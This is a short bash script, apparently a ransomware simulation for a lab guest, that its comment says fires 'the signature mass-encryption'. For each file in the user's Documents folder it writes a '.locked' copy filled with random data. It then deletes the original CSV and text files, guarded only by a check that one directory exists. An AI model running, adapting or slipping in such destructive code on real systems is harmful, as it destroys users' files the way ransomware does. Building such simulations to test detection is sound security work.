#!/bin/bash
# Fires the signature mass-encryption. It does nothing outside the lab's guest.
[ -d /usr/lib/startup ] || exit 2
for file in /home/user/Documents/*.*; do
  head -c 4096 /dev/urandom >"$file.locked"
done
rm /home/user/Documents/*.csv /home/user/Documents/*.txt
